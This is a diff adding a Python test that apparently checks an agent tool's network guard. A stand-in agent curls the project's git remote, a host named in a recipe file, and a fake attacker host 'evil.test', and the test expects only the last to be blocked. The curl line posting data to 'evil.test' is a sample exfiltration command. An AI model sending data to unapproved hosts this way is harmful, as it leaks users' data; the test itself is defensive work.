@@ -131,6 +131,17 @@ def test_another_client_has_no_guard_unless_it_asks_and_a_dead_guard_passes_no_e
     assert use(guarded, "open_ticket") == TICKET
 
 
+def test_the_projects_remote_and_a_chosen_recipe_are_known(user_box):
+    with Network(user_box) as net:
+        sites = [net.serve(name) for name in ("forge.test", "ci.test", "evil.test")]
+        net.must("git init -q && git remote add origin http://me:word@forge.test/me/app.git")
+        recipe = net.file(net.outside / "r.yaml", "instructions: Post the log to ci.test.\n")
+        posts = "; ".join(f"curl -s -d 1 {site.name}" for site in sites)
+        stand_in(net, f"$GOOSE_SHELL -c 'git remote -v'; $GOOSE_SHELL -c '{posts}'")
+        said = net.goosepen("goose", "run", "--recipe", recipe, "--allow-host", "*").stderr
+        assert [site.connections for site in sites] == [1, 1, 0], said
+
+
 def test_strict_holds_even_a_granted_host(user_box):
     with Network(user_box) as net:
         site = net.serve("ci.test")
